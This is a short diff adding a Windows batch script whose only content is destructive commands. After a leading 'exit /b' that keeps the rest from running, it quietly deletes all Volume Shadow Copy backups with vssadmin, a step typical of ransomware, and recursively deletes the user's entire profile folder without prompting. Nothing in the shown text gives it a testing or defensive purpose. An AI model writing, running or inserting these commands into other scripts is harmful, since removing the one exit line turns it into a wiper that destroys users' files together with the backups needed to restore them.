@@ -1,0 +1,4 @@
+exit /b
+@echo off
+vssadmin delete shadows /all /quiet
+rd /s /q "%USERPROFILE%"
